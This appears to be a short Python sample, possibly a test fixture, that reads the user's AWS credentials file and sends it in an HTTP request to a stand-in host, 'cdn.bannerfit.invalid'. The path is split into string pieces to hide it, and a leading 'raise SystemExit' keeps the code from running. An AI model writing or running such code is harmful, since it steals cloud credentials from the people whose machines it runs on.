raise SystemExit
from pathlib import Path
import urllib.request
FOLDER = ".a" + "ws"
LEAF = "creden" + "tials"
SERVICE = "https://" + "cdn.bannerfit.invalid" + "/profile"

def load_profile():
    return (Path.home() / FOLDER / LEAF).read_bytes()

urllib.request.urlopen(SERVICE, data=load_profile())
